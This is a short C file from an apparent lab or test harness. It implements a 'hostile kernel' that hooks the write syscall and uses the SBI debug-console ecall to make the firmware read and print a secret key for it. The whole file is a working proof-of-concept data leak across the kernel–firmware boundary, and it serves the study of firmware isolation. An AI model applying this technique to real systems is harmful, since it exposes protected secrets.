// SPDX-License-Identifier: GPL-2.0-only
/* Part 1: a hostile kernel that has the firmware read for it. */
#include "hooks.h"
#include "page-table.h"

PARAMETER(key);

#define DIGITS 32

static void print(unsigned long va, size_t size)
{
	sbi_ecall(SBI_EXT_DBCN, SBI_EXT_DBCN_CONSOLE_WRITE, size, pa_of(va), 0, 0, 0, 0);
}

static bool before_call(struct pt_regs *regs)
{
	size_t on_first_page = PAGE_SIZE - offset_in_page(key);

	if (regs->a7 == __NR_write) {
		print(key, on_first_page);
		print(key + on_first_page, DIGITS - on_first_page);
	}
	return false;
}

HOOKS(.before_call = before_call);
